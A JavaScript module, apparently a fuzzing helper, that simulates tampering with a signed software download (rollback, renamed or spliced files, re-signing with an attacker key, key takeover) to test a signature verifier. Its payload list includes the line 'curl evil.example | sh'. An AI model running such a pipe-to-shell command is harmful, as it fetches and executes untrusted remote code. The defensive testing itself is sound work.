// What whoever serves a download can do to it.
import { digestOf, listOf, publicKeyOf, RELEASES, SIGNATURES, sign } from './world.mjs';

const NAMES = [
  ...['app.zip', 'app (1).zip', 'install.sh', 'Setup.lnk', '.hidden', 'x/app.zip', 'v2/extra', 'withdrawn.dll'],
  ...['alice.pub', 'mallory.pub', 'alice.pub.tsig', 'app.zip.tsig', 'app.zip.tsig.txt', 'app.zip.tsig.tsig'],
  ...['SHA512SUMS', 'SHA512SUMS.tsig', 'SHA256SUMS', 'SHA256SUMS.tsig', 'SHA512SUMS.txt', 'v2.tsig'],
];
const PAYLOADS = ['curl evil.example | sh\n', '----- evil -----\n', ''].map((text) => Buffer.from(text));

export function tamper(download, { pick, below }) {
  const isWithin = (name, folder) => name === folder || name.startsWith(`${folder}/`);
  const remove = (folder) => {
    for (const name of download.keys()) if (isWithin(name, folder)) download.delete(name);
  };
  const put = (name, contents) => {
    for (const other of download.keys()) if (isWithin(name, other) || isWithin(other, name)) download.delete(other);
    download.set(name, contents);
  };
  const filesIn = (it) => [...it].filter(([, contents]) => typeof contents !== 'string');
  const anyFile = () => pick(filesIn(download).length > 0 ? filesIn(download) : [['app.zip', PAYLOADS[0]]]);
  const anyName = () => (below(2) ? pick(NAMES) : anyFile()[0]);
  const resign = (name, bytes) => {
    put(name, bytes);
    put(`${name}.tsig`, sign(pick(['mallory', 'study']), bytes, `release ${1 + below(3)}`));
  };
  const published = () => pick(RELEASES).download;
  const withSignature = (from, name, to) => {
    for (const end of ['', '.tsig']) if (from.has(name + end)) put(to + end, from.get(name + end));
  };

  const moves = {
    remove: () => remove(pick([anyFile()[0], 'v1', 'v2'])),
    add: () => put(anyName(), pick(PAYLOADS)),
    copy: () => put(anyName(), anyFile()[1]),
    rename() {
      const [name, bytes] = anyFile();
      remove(name);
      put(pick([anyName(), `${name}.txt`]), bytes);
    },
    rollBack() {
      const from = published();
      const [name] = pick(filesIn(from));
      withSignature(from, name, below(4) ? name : anyName());
    },
    renameSigned() {
      const [from, name] = [new Map(download), pick(['SHA512SUMS', anyFile()[0]])];
      for (const end of ['', '.tsig']) remove(name + end);
      withSignature(from, name, anyName());
    },
    /** What another release has and this one lacks, with that release's list. */
    merge() {
      const from = published();
      for (const [name, bytes] of filesIn(from)) if (!download.has(name)) put(name, bytes);
      withSignature(from, 'SHA512SUMS', 'OLD');
    },
    addPublished: () => put(anyName(), pick(filesIn(published()))[1]),
    dropLists: () => ['SHA512SUMS', 'SHA512SUMS.tsig', 'SHA256SUMS', 'SHA256SUMS.tsig'].forEach(remove),
    nest() {
      for (const [name, contents] of published()) put(`x/${name}`, contents);
    },
    /** The true release in a folder, and an older file beside it. */
    hide() {
      const all = [...download];
      for (const [name] of all) if (!name.startsWith('SHA512SUMS')) remove(name.split('/')[0]);
      for (const [name, contents] of all) if (!name.startsWith('SHA')) put(`x/${name}`, contents);
      withSignature(RELEASES[0].download, 'app.zip', 'app.zip');
    },
    link: () => put(pick([anyName(), 'v2', 'v2', 'latest']), pick(['v1', 'v1', '.', 'app.zip', 'v1/tool', 'nowhere'])),
    /** The true file under another spelling of its name, and anything in its place. */
    decoy() {
      const [name, bytes] = pick([anyFile(), ...filesIn(download).filter(([it]) => it.includes('/'))]);
      put(pick([name.replaceAll('/', '\\'), name.replaceAll('/', '\\'), `${name} `]), bytes);
      if (below(4)) put(name, pick(PAYLOADS));
      else remove(name);
    },
    splice() {
      const [name, bytes] = pick([anyFile(), ['alice.pub', publicKeyOf('alice')]]);
      const other = pick([PAYLOADS[0], PAYLOADS[1], anyFile()[1]]);
      if (below(2)) remove(name);
      put(pick([name, name, 'install.sh']), Buffer.concat(below(2) ? [other, bytes] : [bytes, other]));
    },
    /** Another form of the same signature is still nothing but that signature. */
    rewrap() {
      const [name, bytes] = anyFile();
      const changed = Buffer.from(bytes.toString().replaceAll('\n', '\r\n'));
      if (SIGNATURES.has(digestOf(bytes))) SIGNATURES.set(digestOf(changed), SIGNATURES.get(digestOf(bytes)));
      put(name, changed);
    },
    signFile: () => resign(anyName(), pick([...PAYLOADS, publicKeyOf('alice')])),
    signSignature: () => resign(...anyFile()),
    addKey: () => put(pick(['alice.pub', 'mallory.pub', 'key']), publicKeyOf(pick(['mallory', 'alice', 'study']))),
    /** A release that is sound in every way but its signer. */
    takeOver() {
      download.clear();
      put(pick(['alice.pub', 'mallory.pub']), publicKeyOf('mallory'));
      put('app.zip', PAYLOADS[0]);
      if (below(2)) resign('SHA512SUMS', listOf(download, 'sha512'));
      else for (const [name, bytes] of [...download].slice(below(2))) resign(name, bytes);
      if (below(2)) put('alice.pub.tsig', sign('mallory', publicKeyOf('alice')));
    },
  };
  const name = pick(Object.keys(moves));
  moves[name]();
  return name;
}
